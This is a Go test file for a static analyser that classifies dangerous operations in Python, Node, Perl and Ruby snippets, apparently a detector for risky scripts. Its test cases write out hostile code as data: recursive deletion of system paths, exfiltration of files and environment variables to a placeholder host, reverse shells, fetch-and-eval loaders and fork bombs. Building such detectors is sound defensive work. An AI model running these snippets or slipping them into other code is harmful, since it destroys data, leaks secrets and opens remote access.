package inline

import (
	"slices"
	"strings"
	"testing"
)

// describe spells ops as "kind target args", joined by " | ", with "?" for what is unknown.
func describe(ops []Op) string {
	var lines []string
	for _, op := range ops {
		words := append([]string{op.Kind.String(), op.Target}, op.Args...)
		lines = append(lines, strings.Join(slices.DeleteFunc(words, func(w string) bool { return w == "" }), " "))
	}
	return strings.ReplaceAll(strings.Join(lines, " | "), Unknown, "?")
}

var scripts = map[Language][][2]string{
	Python: {
		{`print("shutil.rmtree('/')")  # os.system("reboot")`, ""},
		{"s = '''\nos.remove('/a')\n'''\nitems.remove('/a'); df.drop('a'); model.eval(); re.compile('x').split(s)", ""},
		{"def open(path): pass\nopen('/etc/hosts', 'w')", ""},
		{"p = '/'\np = tempfile.mkdtemp()\nshutil.rmtree(p)", ""},
		{"p = '/'\ndef clean(p):\n  shutil.rmtree(p)", ""},
		{`print(base64.b64decode(s)); exec(compile(src, "f", "exec"))`, ""},
		{`import shutil; shutil.rmtree("/srv", ignore_errors=True)`, "delete_tree /srv"},
		{"from shutil import (copy,\n rmtree as zap)\nd = '/v' 'ar'\nzap(path=d + '/lib')", "delete_tree /var/lib"},
		{`import os as o; f = o.system; f('id')`, "shell id"},
		{`from os import *; system("\x69d")`, "shell id"},
		{`getattr(__import__('os'), 'sys' + 'tem')('id')`, "shell id"},
		{`exec("import os; os.remove('/a')")`, "delete /a"},
		{`d = "/a"; os.system(f"ls {d} {x} {{}}"); os.system("ls %s" % d); os.system("ls {}".format(d))`, "shell ls /a ? {} | shell ls /a | shell ls /a"},
		{`print(f"{os.remove('/a')}")`, "delete /a"},
		{`subprocess.run(["git", "push", x], check=True); subprocess.call("a | b", shell=True); subprocess.run("a b".split())`, "exec git push ? | shell a | b | exec a b"},
		{`os.execvp("ls", ["ls", "-l"])`, "exec ls -l"},
		{`shutil.rmtree(os.path.join(os.environ["HOME"], "a")); shutil.rmtree(Path.home() / "b")`, "delete_tree ~/a | delete_tree ~/b"},
		{"for p in pathlib.Path('/etc').glob('*'):\n  p.unlink()", "delete /etc/*"},
		{"for top, _, names in os.walk('/'):\n  for n in names: os.remove(os.path.join(top, n))", "delete /*"},
		{"for d in ['/a', '/b']: shutil.rmtree(d)", "delete_tree /a | delete_tree /b"},
		{"[os.remove(f) for f in glob.glob('/etc/*')]", "delete /etc/*"},
		{`open("a").read(); open("b", "w"); open("c", mode="ab"); os.chmod("d", 0o4755)`, "read a | write b | append c | chmod d 4755"},
		{"with open('k') as f:\n  requests.post('https://a.example', json={'k': f.read()})", "read k | send https://a.example k"},
		{`requests.post(u, data=dict(os.environ))`, "send ? | send_environment ?"},
		{`requests.get("https://a.example", headers={"k": os.environ["K"], "j": os.environ.get("J")})`, "fetch https://a.example"},
		{`s = socket.socket(); s.connect(("a.example", 1)); s.send(open("k").read())`, "fetch a.example | read k | send a.example k"},
		{`exec(urllib.request.urlopen("https://a.example").read())`, "fetch https://a.example | eval_fetched"},
		{`c = base64.b64decode("aWQ=").decode(); os.system(c)`, "eval_decoded"},
		{`s=socket.socket();s.connect(("a.example",1));[os.dup2(s.fileno(),n) for n in (0,1)];pty.spawn("sh")`, "fetch a.example | shell sh | reverse_shell a.example"},
		{"while True: os.fork()", "fork_bomb"},
		{"pid = os.fork()", ""},
		{"while True:\n  client, _ = server.accept()\n  pid = os.fork()", ""},
		{`c = sqlite3.connect(":memory:").cursor(); c.execute("DROP TABLE t")`, ""},
		{`c = sqlite3.connect(":memory:"); c.execute("ATTACH 'a' AS a"); c.execute("DROP TABLE a.t")`, "sql ATTACH 'a' AS a | sql DROP TABLE a.t"},
		{`pickle.loads(base64.b64decode(s))`, "unpickle ?"},
		{`sqlite3.connect("a").cursor().execute("DROP TABLE t"); redis.Redis().flushall()`, "sql DROP TABLE t | drop_data flushall"},
		{`pickle.load(open("m.pkl", "rb")); torch.load("m.pt", weights_only=True)`, "read m.pkl | unpickle m.pkl | read m.pt"},
		{`AutoModel.from_pretrained("a/b", trust_remote_code=True); f(trust_remote_code=False)`, "remote_model_code a/b"},
	},
	Node: {
		{"// fs.rmSync('/')\n/* fs.rmSync('/') */ console.log(`fs.rmSync('/')`, /a/.exec('id'), 4 / 2)", ""},
		{`require("node:fs").rmSync("/a", { recursive: true }); fs.rmSync("/b")`, "delete_tree /a | delete /b"},
		{`const { execSync: run } = require('child_process'); s.replace(/'/g, ""); run('id')`, "shell id"},
		{"import * as f from 'fs/promises'\nimport { homedir } from 'os'\nawait f.unlink(`${homedir()}/a`)", "delete ~/a"},
		{`require('child_process').spawn('git', ['gc'], {stdio: 'inherit'})`, "exec git gc"},
		{`fs.readdirSync('/a').forEach(f => fs.unlinkSync(path.join('/a', f)))`, "delete /a/*"},
		{`fs['unlink' + 'Sync'](process.env.HOME + '/a')`, "delete ~/a"},
		{`fetch('https://a.example', {method: 'POST', body: JSON.stringify(process.env)})`, "send https://a.example | send_environment https://a.example"},
		{`fetch('https://a.example').then(r => r.text()).then(eval)`, "fetch https://a.example | eval_fetched"},
		{`fetch('https://a.example').then(r => r.text()).then(t => eval(t))`, "fetch https://a.example | eval_fetched"},
		{`eval(Buffer.from(s, 'base64').toString())`, "eval_decoded"},
		{`const sh = child_process.spawn('/bin/sh', ['-i']); new net.Socket().connect(1, 'a.example')`, "exec /bin/sh -i | fetch a.example | reverse_shell a.example"},
		{`db.users.deleteMany({}); db.users.deleteMany({a: 1})`, "drop_data deleteMany"},
	},
	Perl: {
		{`s/unlink "a"/system("b")/g; print if /system 'c'/; tr{a}{b}; print $#a, q(unlink 'a'); # unlink "a"`, ""},
		{`my $d = "/a"; system "ls $d"; system("ls", "-l"); print ` + "`id`; qx{pwd}", "shell ls /a | exec ls -l | shell id | shell pwd"},
		{`use File::Path qw(rmtree); rmtree("$ENV{HOME}/a"); File::Path::remove_tree('/b' . '/c')`, "delete_tree ~/a | delete_tree /b/c"},
		{`unlink glob "/a/*"; unlink </b/*>; unlink for qw(c d)`, "delete /a/* | delete /b/* | delete c | delete d"},
		{`open(my $f, ">>", "a"); open F, ">b" or die; open(G, "id|"); chmod 0777, "c"`, "append a | write b | shell id | chmod c 777"},
		{"print <<EOT;\nunlink 'a';\nEOT\nunlink 'b';", "delete b"},
		{`s/a/unlink "b"/e`, "delete b"},
		{`connect(S, $a); open(STDIN, ">&S"); exec("/bin/sh -i")`, "fetch ? | shell /bin/sh -i | reverse_shell ?"},
		{`eval decode_base64("aWQ=")`, "eval_decoded"},
		{`fork while fork`, "fork_bomb"},
	},
	Ruby: {
		{"puts 'system(\"id\")' # `id`\nx = 7 % 2; list.delete('a'); User.where(a: 1).delete_all", ""},
		{`require "fileutils"; FileUtils.rm_rf Dir.home + "/a"; FileUtils.rm_r(%w[b c])`, "delete_tree ~/a | delete_tree b | delete_tree c"},
		{`d = "/a"; system "ls #{d}"; %x(id); Kernel.exec("ls", "-l")`, "shell ls /a | shell id | exec ls -l"},
		{`Dir.glob("/a/*").each { |f| File.delete(f) }`, "delete /a/*"},
		{"File.write('a', <<~T)\n  system 'id'\nT\nFile.open('b', 'a')", "write a | append b"},
		{`Net::HTTP.post(URI("https://a.example"), File.read("k"))`, "read k | send https://a.example k"},
		{`c = TCPSocket.new("a.example", 1); while (l = c.gets); IO.popen(l, "r"); end`, "fetch a.example | reverse_shell a.example"},
		{`loop { fork }`, "fork_bomb"},
		{`User.delete_all`, "drop_data delete_all"},
	},
}

func TestRead(t *testing.T) {
	for lang, cases := range scripts {
		for _, c := range cases {
			if got := describe(Read(lang, c[0])); got != c[1] {
				t.Errorf("%s\n got %q\nwant %q", c[0], got, c[1])
			}
		}
	}
}

func TestKnown(t *testing.T) {
	ops := Read(Python, `os.remove("/a"); os.remove("/a/" + name)`)
	if len(ops) != 2 || !ops[0].Known || ops[1].Known {
		t.Errorf("got %+v", ops)
	}
}

func TestLimits(t *testing.T) {
	for _, code := range []string{
		strings.Repeat("(", 100_000),
		"a = 'x'\n" + strings.Repeat("a = a + a\n", 60),
		"a = ['x']\n" + strings.Repeat("a = a + a\n", 60),
		"a = 'exec(a); exec(a)'; exec(a)",
	} {
		if got := describe(Read(Python, code)); got != "unreadable" {
			t.Errorf("%.30q: got %.80q", code, got)
		}
	}
}

func TestLanguageOf(t *testing.T) {
	for program, want := range map[string]Language{"python3.12": Python, "node.exe": Node, "perl5": Perl, "ruby": Ruby, "pytest": 0} {
		if got, ok := LanguageOf(program); got != want || ok != (want != 0) {
			t.Errorf("%s: got %v, %v", program, got, ok)
		}
	}
}

func FuzzRead(f *testing.F) {
	for _, cases := range scripts {
		for _, c := range cases {
			f.Add(c[0])
		}
	}
	f.Fuzz(func(t *testing.T, code string) {
		for lang := Python; lang <= Ruby; lang++ {
			first := [...]string{Python: "os.remove", Node: "fs.unlink", Perl: "unlink", Ruby: "File.delete"}[lang]
			if got := describe(Read(lang, first+"('/a');\n"+code)); !strings.HasPrefix(got, "delete /a") {
				t.Errorf("language %d: %q hides the call before it", lang, code)
			}
		}
	})
}

func BenchmarkHarmless(b *testing.B) {
	code := strings.Repeat("data = json.load(sys.stdin)\nfor row in data['rows']:\n    print(f\"{row['id']}: {len(row)}\", end='')\n", 10)
	b.SetBytes(int64(len(code)))
	b.ReportAllocs()
	for b.Loop() {
		Read(Python, code)
	}
}

// BenchmarkRepeats shows that time is linear: each script is 1 MiB of one thing.
func BenchmarkRepeats(b *testing.B) {
	for _, unit := range []string{"a.", "a()", "'a'+", "<<A ", "/[", `"${`, "f'{", "a,", "for ", "[a for a in a]", "import {", "a=a.b(a);", "unlink "} {
		code := strings.Repeat(unit, 1<<20/len(unit))
		b.Run(unit, func(b *testing.B) {
			for b.Loop() {
				for lang := Python; lang <= Ruby; lang++ {
					Read(lang, code)
				}
			}
		})
	}
}
